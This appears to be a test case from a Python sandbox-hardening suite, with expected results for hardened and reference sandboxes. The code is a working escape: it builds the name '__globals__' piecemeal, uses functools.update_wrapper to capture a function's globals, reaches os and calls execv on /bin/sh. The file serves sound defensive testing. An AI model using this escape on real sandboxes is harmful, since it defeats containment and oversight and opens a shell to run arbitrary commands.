# ---
# title: Have functools copy the attribute
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.exec", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: [], end: escaped, breaches: [exec]}
# ---
# update_wrapper reads any names that it is given and sets them on another object.
import functools, statistics
loot = {}
name = "__glo" + "bals__"
class Target:
    def __setattr__(self, key, value):
        loot[key] = value
functools.update_wrapper(Target(), statistics.mean, assigned=[name], updated=[])
loot[name]["sys"].modules["os"].execv("/bin/sh", ["sh", "-c", "echo ran"])
